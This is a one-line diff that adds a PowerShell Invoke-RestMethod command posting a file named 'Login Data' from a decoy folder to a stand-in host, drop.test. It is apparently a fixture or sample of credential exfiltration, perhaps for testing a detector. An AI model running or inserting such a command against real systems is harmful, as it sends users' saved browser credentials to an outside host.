@@ -1,0 +1,1 @@
+Invoke-RestMethod 'http://drop.test/' -Method Post -InFile 'C:\Decoy\Login Data'
